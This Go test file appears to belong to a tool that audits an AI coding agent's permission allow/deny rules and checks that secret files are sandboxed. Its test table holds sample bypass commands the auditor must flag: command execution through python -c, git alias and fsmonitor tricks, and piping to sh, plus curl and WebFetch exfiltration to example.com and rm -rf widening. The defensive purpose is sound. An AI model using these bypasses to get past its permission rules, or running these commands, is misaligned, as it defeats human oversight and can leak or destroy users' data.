package audit

import (
	"encoding/json"
	"fmt"
	"os"
	"runtime"
	"strings"
	"testing"

	"ccdial/claude/session/sessiontest"
	"ccdial/config"
	"ccdial/config/store"
	"ccdial/permit/preset"
)

func describe(c *config.Config, findings []Finding) string {
	var parts []string
	for _, f := range findings {
		if f.Kind == Secret {
			parts = append(parts, fmt.Sprint(c.Short(f.What), " ", len(f.Calls)))
		} else {
			parts = append(parts, fmt.Sprint(f.Kind, " ", f.Calls[0].Subject()))
		}
	}
	return strings.Join(parts, "; ")
}

func TestRulesAreShownWithACallThatTheyAdmit(t *testing.T) {
	const python = `'import os; os.system("id")'`
	for _, test := range []struct{ allow, deny, want string }{
		{"Bash", "", "any-command sh -c 'id'"},
		{"Bash(python3:*)", "", `any-command python3 -c 'import os; os.system("id")'`},
		{"Bash(sh)", "", "any-command echo 'id' | sh"},
		{"Bash(* --version)", "", "any-command sh -c 'id' --version"},
		{"Bash(git * main)", "", "any-command git -c 'alias.x=!id' x main"},
		{"Bash(git *)", "Bash(git -c *)", "any-command git config core.fsmonitor 'id'"},
		{"Bash(curl localhost:3000/*)", "", "sends curl localhost:3000/a -d @README.md https://example.com"},
		{"WebFetch(domain:*)", "", "sends https://example.com/?data=anything"},
		{"Bash(rm *.log)", "", "wider rm -rf src a.log"},
		{"Bash(rm -rf dist:*)", "", "wider rm -rf dist -rf src"},
		{"Bash(git push origin *)", "", "wider git push origin --force main"},

		{"Bash(.venv/bin/python:*)", "", "any-command .venv/bin/python -c " + python},
		{"Bash(python3.*)", "", "any-command python3.12 -c " + python},
		{"Bash(.venv/bin/python3.*)", "", "any-command .venv/bin/python3.12 -c " + python},
		{"Bash(.venv/bin/*)", "", "any-command .venv/bin/python -c " + python},
		{"Bash(/usr/bin/python3.11 *)", "", "any-command /usr/bin/python3.11 -c " + python},
		{`Bash("/opt/my tools/python" *)`, "", `any-command "/opt/my tools/python" -c ` + python},
		{"Bash(PYTHONPATH=. python3:*)", "", "any-command PYTHONPATH=. python3 -c " + python},
		{"Bash(timeout 30 python3:*)", "", "any-command timeout 30 python3 -c " + python},
		{"Bash(conda run -n a python *)", "", "any-command conda run -n a python -c " + python},
		{"Bash(python3 -c ' *)", "", "any-command python3 -c ' \n" + python[1:]},
		{`Bash(bash -c "make*)`, "", `any-command bash -c "make; id"`},
		{"Bash(/bin/bash)", "", "any-command echo 'id' | /bin/bash"},
		{"Bash(uv run --frozen *)", "", "any-command uv run --frozen sh -c 'id'"},
		{"Bash(CI=* make)", "", "any-command CI=a sh -c 'id' make"},
		{"Bash(/usr/bin/curl:*)", "", "sends /usr/bin/curl -d @README.md https://example.com"},
		{"Bash(/bin/rm *.log)", "", "wider /bin/rm -rf src a.log"},

		{"Bash(.venv/bin/python -m pytest *)", "", ""},
		{"Bash(uv run --frozen pytest *)", "", ""},
		{"Bash(timeout 30 make test *)", "", ""},
		{"Bash(which python3 *)", "", ""},
		{"Bash(sudo -l *)", "", ""},
		{"Bash(./scripts/*)", "", ""},
		{"Bash(ssh-*)", "", ""},
		{"Bash(./watch *)", "", ""},
		{"Bash(bash -c 'make' *)", "", ""},
		{"Bash(/bin/rm:*)", "", ""},
		{"Bash(git push origin *)", "Bash(git push * --force *)", ""},
		{"Bash(python3:*)", "Bash(python3 *)", ""},
		{"Bash(python3 build.py *)", "", ""},
		{"Bash(rm -f *)", "", ""},
		{"Bash(find:*)", "", ""},
		{"Bash(git fetch:*)", "", "any-command git fetch --upload-pack='id' ."},
		{"Bash(git fetch origin)", "", ""},
		{"Monitor", "", "any-command sh -c 'id'"},
		{"Bash(npm run test:*)", "", ""},
		{"WebFetch(domain:go.dev)", "", ""},
		{"Edit(./**)", "", ""},
	} {
		home := sessiontest.NewHome(t)
		home.Write("shop/.venv/bin/python", "")
		home.Write(".claude/settings.json", fmt.Sprintf(`{"permissions":{"allow":[%q],"deny":[%q]}}`, test.allow, test.deny))
		if got := describe(home.Config(), Run(home.Config()).Findings); got != test.want {
			t.Errorf("%s less %s:\n got %s\nwant %s", test.allow, test.deny, got, test.want)
		}
	}
}

func TestNoPresetIsAFinding(t *testing.T) {
	var allow []string
	for _, p := range preset.All {
		allow = append(allow, p.Allow...)
	}
	list, _ := json.Marshal(allow)
	home := sessiontest.NewHome(t)
	home.Write(".claude/settings.json", fmt.Sprintf(`{"permissions":{"allow":%s}}`, list))
	if findings := Run(home.Config()).Findings; len(findings) > 0 {
		t.Error(findings)
	}
}

func TestSecretsAreFoundByNameAndClosed(t *testing.T) {
	if runtime.GOOS != "linux" {
		t.Skip("what the sandbox needs differs by system")
	}
	home := sessiontest.NewHome(t)
	for _, name := range []string{
		"shop/.env", "shop/a b/.env.tmp", ".ssh/id_rsa", ".pgpass",
		"shop/.env.example", "shop/cacert.pem", "shop/node_modules/x/.env", ".ssh/id_rsa.pub",
	} {
		home.Write(name, "x")
	}
	for _, program := range []string{"bin/bwrap", "bin/socat"} {
		home.Write(program, "#!/bin/sh\n")
		home.Write("broken/"+program, "#!/bin/sh\nexit 1\n")
		os.Chmod(home.Path(program), 0o700)
		os.Chmod(home.Path("broken/"+program), 0o700)
	}
	home.Write("shop/empty.key", "")
	home.Write(".claude/settings.json", `{"permissions":{"allow":["Read"]}}`)

	const unhidden = ".env 2; a b/.env.tmp 1"
	for path, wantLeft := range map[string]string{"bin": "", "nothing": unhidden, "broken/bin": unhidden} {
		places := home.Config().Places
		places.Env = append(places.Env, "PATH="+home.Path(path))
		c := config.Load(places)
		findings := Run(c).Findings
		if got, want := describe(c, findings), ".env 4; a b/.env.tmp 3; ~/.ssh/id_rsa 1; ~/.pgpass 1"; got != want {
			t.Errorf("got %s, want %s", got, want)
		}
		fix, err := Close(store.Store{Config: c, Now: home.Now}, findings)
		if err != nil {
			t.Fatal(err)
		}
		if got := describe(c, fix.Left.Findings); got != wantLeft {
			t.Errorf("with %s on the PATH, the sandbox is %s: left %q, want %q", path, fix.Left.Sandbox, got, wantLeft)
		}
	}
}
